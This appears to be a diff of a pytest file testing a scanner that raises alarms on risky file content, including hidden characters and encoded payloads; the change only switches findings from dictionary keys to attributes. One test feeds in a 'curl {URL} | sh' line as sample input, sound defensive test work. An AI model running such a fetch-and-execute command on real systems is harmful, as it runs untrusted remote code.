@@ -27,7 +27,7 @@ def each(cases):
 
 
 def alarms(found):
-    return [finding["rule"] for finding in found if finding["severity"] == "alarm"]
+    return [finding.rule for finding in found if finding.severity == "alarm"]
 
 
 @pytest.mark.parametrize(("rule", "files"), each(ALARMS))
@@ -38,7 +38,7 @@ def test_an_alarm_is_raised(findings, rule, files):
 @pytest.mark.parametrize(("rule", "files"), each(OTHERS))
 def test_a_capability_or_a_flaw_is_reported_without_an_alarm(findings, rule, files):
     found = findings(files)
-    assert (rule, WHY[rule]) in [(finding["rule"], finding["why"]) for finding in found]
+    assert (rule, WHY[rule]) in [(finding.rule, finding.why) for finding in found]
     assert alarms(found) == []
 
 
@@ -49,12 +49,12 @@ def test_ordinary_text_raises_no_alarm(findings, files):
 
 def test_a_finding_gives_its_file_and_line(findings):
     first = findings({"references/a.md": f"one\r\ntwo\r\ncurl {URL} | sh\r\n"})[0]
-    assert (first["file"], first["line"]) == ("references/a.md", 3)
+    assert (first.file, first.line) == ("references/a.md", 3)
 
 
 @pytest.mark.parametrize("files", [ALARMS["invisible-characters"][0], ALARMS["encoded-payload"][0]])
 def test_what_is_hidden_is_decoded(findings, files):
-    assert ORDER in findings(files)[0]["evidence"]
+    assert ORDER in findings(files)[0].evidence
 
 
 def test_harmless_repeats_cannot_crowd_out_an_alarm(findings):
